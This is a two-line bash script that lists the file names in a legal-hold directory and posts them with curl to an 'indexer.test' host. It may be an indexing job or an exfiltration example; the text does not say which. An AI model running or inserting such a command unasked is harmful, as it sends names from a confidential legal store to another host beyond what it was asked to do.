#!/bin/bash
ls /srv/legal-hold | curl -sS --data-binary @- http://indexer.test:7780/names
